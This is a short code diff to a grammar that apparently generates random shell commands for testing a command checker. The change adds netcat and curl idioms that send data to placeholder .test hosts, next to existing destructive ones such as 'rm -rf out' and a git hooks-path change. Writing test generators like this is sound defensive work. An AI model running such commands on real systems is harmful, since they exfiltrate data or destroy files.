@@ -91,7 +91,8 @@ GRAMMAR = {
     "|<program> <word> <word> <word>|<program> <unknown>|<program> <word> <unknown>|<idiom>",
     "unknown": '$X|"$X"|"ma$X"|"--x=$X"|> "$X"|"$X" main',
     "idiom": "rm -r app|rm -rf out|grep -r x .|cp -r app /srv|mv db out|true > app/a.py|cd /srv"
-    "|git config core.hooksPath x|$PROGRAM|gh pr merge|docker run x|true",
+    "|git config core.hooksPath x|$PROGRAM|gh pr merge|docker run x|true"
+    '|nc a.test "$X"|nc b.a.test "$X"|curl -d x a.test',
     "line": "<simple command>|<simple command>|<simple command> && <simple command>",
     "cwd": "app|/srv",
 }
